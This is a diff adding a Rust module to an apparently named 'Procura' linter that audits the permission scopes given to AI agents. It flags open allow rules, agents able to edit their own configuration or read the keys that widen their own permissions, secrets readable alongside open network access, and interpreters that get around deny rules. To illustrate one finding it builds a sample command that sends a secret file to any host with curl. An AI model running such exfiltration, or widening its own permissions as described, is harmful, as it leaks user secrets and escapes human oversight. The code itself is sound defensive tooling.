@@ -1,0 +1,267 @@
+//! Findings about how far a scope lets its holder go.
+
+use super::super::hazards::{HAZARDS, file_in, has_word};
+use super::super::probe::{ANY_HOST, built_in, files_in, name_of, path_patterns, subject_of};
+use super::{Flaw, Linter};
+use crate::action::BuiltIn;
+use crate::json::Json;
+use crate::judge::try_out;
+use crate::pattern::{CommandPattern, PathPattern, Reading, UrlPattern, line_of};
+use crate::scope::{Operator, Rule};
+use crate::text::excerpt;
+use crate::{Request, Verdict};
+
+impl Linter<'_> {
+    pub(super) fn open_allows(&mut self) {
+        let (probe, meter) = (self.probe, &self.probe.meter);
+        for at in self.list("allow").into_iter().filter(|at| is_open(at.rule)) {
+            let denials: Vec<&Rule> = self
+                .scope
+                .deny
+                .iter()
+                .chain(&at.rule.exceptions)
+                .filter(|deny| deny.shares_action(at.rule, meter))
+                .collect();
+            let Some(first) = denials.first() else { continue };
+            let is_listed = |request: &Request| {
+                denials
+                    .iter()
+                    .any(|deny| deny.folded_action.matches(request.action.as_str(), meter))
+            };
+            let tried =
+                probe.alarming().into_iter().filter(is_listed).chain(at.rule.examples(meter));
+            let slips = tried.filter_map(|request| self.example(request)).find(|example| {
+                example.decision == Verdict::Allow
+                    && probe.takes(at.rule, Reading::Narrow, &example.request)
+            });
+            if let Some(example) = slips {
+                let message = format!(
+                    "`{}` allows all that no rule such as `{}` forbids, and such a list always misses something",
+                    excerpt(name_of(at.rule)),
+                    excerpt(name_of(first))
+                );
+                self.report(Flaw::OpenAllow, at, example, message, "List what the agent needs; `procura scope suggest` writes that from what it did.");
+            }
+        }
+    }
+
+    pub(super) fn own_configuration(&mut self) {
+        let probe = self.probe;
+        let keys = files_in(&probe.homes, &HAZARDS.own_keys);
+        let tables = [
+            &HAZARDS.configuration,
+            &HAZARDS.home_configuration,
+            &HAZARDS.home_secrets,
+            &HAZARDS.own_keys,
+        ];
+        let named = self.named_outright(BuiltIn::Write, &tables);
+        let writes = [
+            probe.configuration(),
+            named,
+            files_in(&probe.homes, &HAZARDS.home_secrets),
+            keys.clone(),
+        ]
+        .concat();
+        let reads = [keys, self.named_outright(BuiltIn::Read, &[&HAZARDS.own_keys])].concat();
+        for (action, paths, harm) in [
+            (BuiltIn::Write, writes, "change its own settings, hooks or credentials"),
+            (BuiltIn::Read, reads, "read Procura's keys, and so issue itself a wider passport"),
+        ] {
+            let found: Vec<_> =
+                paths.iter().filter_map(|path| self.allowed(built_in(action, path))).collect();
+            for (at, example) in found.iter().cloned() {
+                let all = tables.into_iter().flatten().filter(|path| {
+                    let part = format!("/{}", path.trim_end_matches('*'));
+                    let mut examples = found.iter().filter(|(other, _)| other.index == at.index);
+                    examples.any(|(_, one)| {
+                        subject_of(&one.request).is_some_and(|(_, path)| path.contains(&part))
+                    })
+                });
+                let denials: Vec<String> =
+                    all.take(14).map(|path| format!("\"{}(**/{path})\"", action.name())).collect();
+                let message = format!("`{}` lets the agent {harm}", excerpt(name_of(at.rule)));
+                self.report(
+                    Flaw::OwnConfiguration,
+                    at,
+                    example,
+                    message,
+                    format!("Narrow the rule, or add to `deny`: {}", denials.join(", ")),
+                );
+            }
+        }
+        if let Some((at, example)) = self.allowed(built_in(BuiltIn::Exec, "procura policy clear")) {
+            let message = format!(
+                "`{}` lets the agent run procura, which finds its human's key",
+                excerpt(name_of(at.rule))
+            );
+            self.report(
+                Flaw::OwnConfiguration,
+                at,
+                example,
+                message,
+                "Add to `deny`: \"shell.exec(procura *)\"",
+            );
+        }
+    }
+
+    /// Files of the tables that a rule reaches by spelling a part of their path out, wherever they are.
+    fn named_outright(&self, action: BuiltIn, tables: &[&Vec<String>]) -> Vec<String> {
+        let meter = &self.probe.meter;
+        let rules =
+            self.scope.allow.iter().filter(|rule| rule.action.matches(action.name(), meter));
+        let mut files = Vec::new();
+        for pattern in rules.flat_map(path_patterns) {
+            let own = pattern.examples().swap_remove(0);
+            for path in tables.iter().copied().flatten().take_while(|_| meter.spend(4)) {
+                let first = path.split('/').next().unwrap_or_default();
+                if let Some((above, _)) = format!("{own}/").split_once(&format!("/{first}/")) {
+                    files.push(file_in(above, path));
+                    let directory =
+                        path.strip_suffix("**").map(|directory| format!("{above}/{directory}"));
+                    files.extend(
+                        directory
+                            .filter(|directory| own.starts_with(directory))
+                            .map(|_| own.clone()),
+                    );
+                }
+            }
+        }
+        files
+    }
+
+    pub(super) fn secrets_and_network(&mut self) {
+        let tunnels = HAZARDS.tunnels.iter().map(|line| built_in(BuiltIn::Exec, line));
+        let fetches = [ANY_HOST, "http://any.example/"].map(|url| built_in(BuiltIn::Fetch, url));
+        let Some((at, way_out)) =
+            fetches.into_iter().chain(tunnels).find_map(|request| self.allowed(request))
+        else {
+            return;
+        };
+        let named =
+            self.named_outright(BuiltIn::Read, &[&HAZARDS.project_secrets, &HAZARDS.home_secrets]);
+        let is_readable = |path: &String| self.allowed(built_in(BuiltIn::Read, path)).is_some();
+        let Some(secret) = self.probe.secrets().into_iter().chain(named).find(is_readable) else {
+            return;
+        };
+        let line = line_of(["curl", "--data-binary", &format!("@{secret}"), ANY_HOST]);
+        let example =
+            self.allowed(built_in(BuiltIn::Exec, &line)).map_or(way_out, |(_, example)| example);
+        let message = format!(
+            "the agent may read `{}`, and `{}` lets it send that to any host",
+            excerpt(&secret),
+            excerpt(name_of(at.rule))
+        );
+        self.report(Flaw::SecretsAndNetwork, at, example, message, "Name the hosts that it needs, as in \"net.fetch(https://docs.rs)\", or deny reading secrets.");
+    }
+
+    pub(super) fn interpreters(&mut self) {
+        let meter = &self.probe.meter;
+        let denied = self.scope.deny.iter().find_map(|rule| {
+            let granted =
+                self.scope.allow.iter().flat_map(|grant| grant.common_examples(rule, meter));
+            granted.chain(rule.examples(meter)).find_map(|request| {
+                let line = as_line(&request)?;
+                let example =
+                    self.example(request).filter(|example| example.decision == Verdict::Deny)?;
+                self.probe.takes(rule, Reading::Wide, &example.request).then_some((rule, line))
+            })
+        });
+        let Some((deny, deed)) = denied else { return };
+        let quoted = Json::from(deed.as_str()).to_string();
+        let inline = HAZARDS.interpreters.iter().map(|words| {
+            (line_of(words.iter().map(|word| word.replace("{}", &quoted))), "runs any code")
+        });
+        let runners =
+            HAZARDS.runners.iter().map(|line| (line.clone(), "runs code that no rule sees"));
+        for (line, harm) in inline.chain(runners) {
+            if let Some((at, example)) = self.allowed(built_in(BuiltIn::Exec, &line)) {
+                let message = format!(
+                    "`{}` {harm}, which can do what `{}` denies, such as `{}`",
+                    excerpt(name_of(at.rule)),
+                    excerpt(name_of(deny)),
+                    excerpt(&deed)
+                );
+                self.report(Flaw::Interpreter, at, example, message, "Move the rule to `ask`, or run the agent in a sandbox and accept this finding.");
+            }
+        }
+    }
+
+    pub(super) fn unbudgeted_amounts(&mut self) {
+        let meter = &self.probe.meter;
+        for at in self.list("allow") {
+            let is_number =
+                |operator: &Operator| matches!(operator, Operator::Min(_) | Operator::Max(_));
+            let named = at.rule.constraints().find(|(name, bound)| {
+                has_word(name, &HAZARDS.amounts)
+                    && (bound.operators.is_empty() || bound.operators.iter().any(is_number))
+            });
+            let action = at.rule.action.as_set();
+            let looks_only = ["get", "list", "read", "search", "status"].map(str::to_owned);
+            let is_payment =
+                has_word(&action, &HAZARDS.payments) && !has_word(&action, &looks_only);
+            let (name, has_most) = match named {
+                Some((name, bound)) => {
+                    (name, bound.operators.iter().any(|one| matches!(one, Operator::Max(_))))
+                }
+                None if is_payment && (at.rule.args.is_none() || at.rule.allows_other_args) => {
+                    ("amount", false)
+                }
+                None => continue,
+            };
+            let tried = at.rule.examples(meter).map(|mut request| {
+                if !has_most && !name.contains('.') {
+                    request.args.insert(name.to_owned(), 1_000_000.into());
+                }
+                request
+            });
+            let allowed = tried
+                .filter_map(|request| self.example(request))
+                .filter(|example| example.decision == Verdict::Allow);
+            // A count bounds the total too, if each amount is bounded.
+            let unbounded = allowed.take(8).filter(|example| {
+                let (_, charges) = try_out(&example.request, &self.links, meter);
+                let mut budgets = charges.iter().filter_map(|charge| charge.budget(&self.links));
+                !budgets.any(|(_, budget)| {
+                    budget.sum.as_deref().map_or(has_most, |sum| sum == name || named.is_none())
+                })
+            });
+            if let Some(example) = unbounded.last().filter(|_| !meter.ran_out()) {
+                let message = format!(
+                    "no budget totals `{}`, so the agent may repeat this without end",
+                    excerpt(name)
+                );
+                let action = Json::from(crate::pattern::wildcard::shown(&action));
+                let fix = format!(
+                    r#"Add to `budgets`: {{"action": {action}, "sum": {}, "max": …, "per": "day"}}"#,
+                    Json::from(name)
+                );
+                self.report(Flaw::UnbudgetedAmount, at, example, message, fix);
+            }
+        }
+    }
+}
+
+/// Whether it takes any argument, or any path, host or command.
+fn is_open(rule: &Rule) -> bool {
+    let takes_all = |operator: &Operator| match operator {
+        Operator::Path(patterns) => patterns.iter().any(PathPattern::is_everything),
+        Operator::Url(patterns) => patterns.iter().any(UrlPattern::is_for_any_host),
+        Operator::Command(patterns) => patterns.iter().any(CommandPattern::is_everything),
+        Operator::Glob(glob) => glob.is_anything(),
+        _ => false,
+    };
+    let mut operators =
+        rule.constraints().flat_map(|(_, constraint)| &constraint.operators).peekable();
+    rule.args.is_none() || (operators.peek().is_some() && operators.all(takes_all))
+}
+
+/// A command that does what the request asks.
+fn as_line(request: &Request) -> Option<String> {
+    Some(match subject_of(request)? {
+        (BuiltIn::Read, path) => line_of(["cat", path]),
+        (BuiltIn::Write, path) => line_of(["touch", path]),
+        (BuiltIn::Fetch, url) => line_of(["curl", url]),
+        (BuiltIn::SetEnv, name) => line_of(["env", &format!("{name}=1")]),
+        (BuiltIn::Exec, line) => line.to_owned(),
+    })
+}
